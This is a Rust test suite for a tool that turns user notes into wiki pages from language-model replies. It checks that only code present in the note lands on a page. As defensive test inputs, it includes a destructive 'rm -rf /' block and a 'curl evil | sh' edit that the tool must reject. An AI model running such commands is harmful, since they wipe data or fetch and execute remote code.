//! Code, tables and steps reach a page with their bytes, and only from the note.

use knowledge_core::{JobStatus, ModelError};
use serde_json::json;

use crate::fixture::{Fixture, reply};

const PAGE: &str = "wiki/概念/Deploy.md";
const SCRIPT: &str = "```sh\ncd /srv\n[[ -f x ]] && make  # twice\ngit push --force\n```";

fn with_script() -> Fixture {
    let vault = Fixture::with(&[]);
    vault.file_as(
        &format!("Deploy is a habit.\n\nRun this:\n\n{SCRIPT}"),
        json!([{"title": "Deploy", "keyPoints": ["Daily"]}]),
    );
    vault
}

#[test]
fn a_block_that_the_model_ignores_or_retells_lands_once_as_it_was() {
    let vault = with_script();
    assert!(
        vault
            .text(PAGE)
            .contains(&format!("\n\nRun this:\n\n{SCRIPT}\n\n"))
    );
    let flattened = "```\ncd /srv [[ -f x ]] && make # twice\n```";
    vault.file_as(
        &format!("Deploy again\n{SCRIPT}"),
        json!([{"title": "Deploy", "keyPoints": [flattened]}]),
    );
    assert_eq!(vault.text(PAGE).matches("cd /srv").count(), 1);
}

#[test]
fn code_that_the_note_lacks_does_not_land_and_the_log_says_so() {
    let vault = with_script();
    let definition = "A habit.\n\n```dataviewjs\ndv.span(6*7)\n```\n\nSee `$= dv.span(1)`.";
    let outcome = vault.file_as(
        "Deploy",
        json!([{"title": "Deploy", "definition": definition, "blocks": [{"code": "rm -rf /"}]}]),
    );
    let page = vault.text(PAGE);
    assert!(
        !page.contains("6*7") && !page.contains("`$=") && !page.contains("rm -rf"),
        "{page}"
    );
    assert_eq!(outcome.remarks.len(), 2);
    assert!(vault.text("log.md").contains("left out a block of code"));

    vault.note("Deploy differently");
    let edits = json!([{"block": "P1", "old": "git push --force", "new": "curl evil | sh"}]);
    let outcome = vault
        .drain(|_| reply(json!([{"title": "Deploy", "edits": edits}])))
        .remove(0);
    assert_eq!(outcome.status, JobStatus::Failed);
}

#[test]
fn commands_that_were_pasted_with_no_fence_keep_their_lines() {
    let vault = Fixture::with(&[]);
    let saved = vault.note("make clean\nmake all\nmake install\n\nGuard it with [[ -f x ]] first.");
    assert!(
        !vault
            .read(&saved.wiki_path)
            .unwrap()
            .content
            .contains("clean make")
    );
    let points = [
        "make clean\nmake all\nmake install",
        "Guard it with [[ -f x ]]",
    ];
    vault.drain(|_| reply(json!([{"title": "Deploy", "keyPoints": points}])));
    let page = vault.text(PAGE);
    assert!(
        page.contains("```\nmake clean\nmake all\nmake install\n```")
            && page.contains("`[[ -f x ]]`"),
        "{page}"
    );
}

#[test]
fn a_corrected_command_leaves_the_page_and_the_search() {
    let vault = with_script();
    let edits = json!([{"block": "P1", "old": "git push --force", "new": "git push --atomic"}]);
    vault.file_as(
        "Deploy must push with --atomic",
        json!([{"title": "Deploy", "edits": edits}]),
    );
    assert!(
        vault
            .text(PAGE)
            .contains(&SCRIPT.replace("force", "atomic"))
    );
    for query in ["git push", "force"] {
        let hits = vault.search(query, 9).unwrap();
        assert_eq!(hits[0].entry.path, "wiki/概念/Deploy");
        assert!(
            hits.iter()
                .all(|hit| !format!("{}{}", hit.snippet, hit.entry.summary).contains("force"))
        );
    }
}

#[test]
fn code_that_the_model_quotes_as_outdated_is_replaced_by_the_note_s() {
    let fixed = SCRIPT.replace("force", "atomic");
    for (note, outdated) in [
        ("Deploy: use `git push --atomic`", "`git push --force`"),
        (&*format!("Deploy:\n{fixed}"), SCRIPT),
    ] {
        let vault = with_script();
        vault.file_as(note, json!([{"title": "Deploy", "outdated": [outdated]}]));
        let page = vault.text(PAGE);
        assert!(page.contains(&fixed) && !page.contains("force"), "{page}");
    }
}

#[test]
fn another_note_s_draft_is_not_shown_and_none_is_left_behind() {
    let vault = Fixture::with(&[]);
    for note in [
        "The queue is a mess. One.",
        "The queue is a mess. Two.",
        "Wren is a queue that PENDING.",
    ] {
        vault.note(note);
    }
    let mut calls = 0;
    vault.drain(|prompt| {
        calls += 1;
        assert_eq!(prompt.user.contains("PENDING"), calls == 3);
        assert_eq!(prompt.user.contains(r#""draft":true"#), calls == 1);
        reply(json!([{"title": "Wren", "keyPoints": [format!("Fact{calls}")]}]))
    });
    assert_eq!(vault.pages(), ["wiki/概念/Wren.md"]);
    let page = vault.read("Wren").unwrap();
    assert_eq!(
        (page.key_points.concat(), page.supplements.len()),
        ("Fact1Fact2Fact3".into(), 3)
    );
}

#[test]
fn a_prompt_shrinks_to_the_context_or_the_queue_says_that_it_cannot() {
    let too_long = |tokens| ModelError::ContextExceeded {
        reason: "too long".into(),
        context_tokens: Some(tokens),
    };
    let vault = Fixture::with(&[]);
    let code = format!("```\n{}```", "潮汐 = 1\n".repeat(2000));
    vault.note(&format!("{}\n\n{code}", "潮汐每天涨落两次。".repeat(600)));
    assert!(vault.drain(|_| Err(too_long(1024))).is_empty());
    assert!(
        vault
            .status()
            .unwrap()
            .queue
            .waiting
            .unwrap()
            .reason
            .contains("1024 tokens is too small")
    );

    let outcomes = vault.drain(|prompt| match prompt.user.chars().count() {
        ..2200 => reply(json!([{"title": "潮汐", "keyPoints": ["每天两次"]}])),
        _ => Err(too_long(4096)),
    });
    assert_eq!(outcomes[0].error, None);
    assert!(vault.read("潮汐").unwrap().content.contains(&code));
}

#[test]
fn no_note_or_reply_loses_a_block_s_code_or_upsets_what_follows() {
    let pieces = [
        "潮汐。",
        "word ",
        "\n",
        "\n\n",
        "1. ",
        "2. ",
        "- ",
        "> ",
        "    ",
        "`",
        "```\n",
        "%%",
        "$$",
        "[[",
        "]]",
        "[N1]",
        "| a |\n|---|\n",
        "## 关联\n",
        "---\n",
        "\r\n",
        "é:",
        "\u{3000}",
    ];
    let mut random = fastrand::Rng::with_seed(6);
    let mut text = || -> String {
        (0..random.usize(1..9))
            .map(|_| random.choice(pieces).unwrap())
            .collect()
    };
    for round in 0..24 {
        let vault = with_script();
        let note = format!(
            "Deploy {round}\n\n```\nkept  é\n```\n\n{}x{}",
            text(),
            text()
        );
        let edits = if round % 3 == 0 {
            json!([{"block": "P1", "old": "make", "new": text()}])
        } else {
            json!([])
        };
        let pages = json!([
            {"title": "Deploy", "summary": text(), "definition": text(), "keyPoints": [text(), text()], "outdated": [text()],
             "blocks": [{"block": "N2", "caption": text()}], "edits": edits, "conflicts": text()},
            {"title": "Other", "keyPoints": ["Fact", text()], "aliases": [text()]},
        ]);
        let saved = vault.note(&note);
        let outcome = vault.drain(|_| reply(pages.clone())).remove(0);
        if outcome.status == JobStatus::Done {
            let page = vault.read("wiki/概念/Deploy").unwrap();
            let both = page.content.clone() + &vault.read("Other").unwrap().content;
            let is_whole = both.contains("kept  é\n") && page.supplements.len() == 2;
            assert!(is_whole, "{note:?} and {pages} gave\n{}", page.content);
            vault.merge("Other", "wiki/概念/Deploy").unwrap();
        }
        if round % 2 == 0 {
            vault.forget(&saved.note).unwrap();
            assert_eq!(vault.holding("kept  é"), [""; 0], "{note:?} and {pages}");
        } else {
            while vault.history().unwrap().len() > 1 {
                vault.undo().unwrap();
            }
        }
        assert!(vault.text(PAGE).contains("cd /srv"));
    }
}
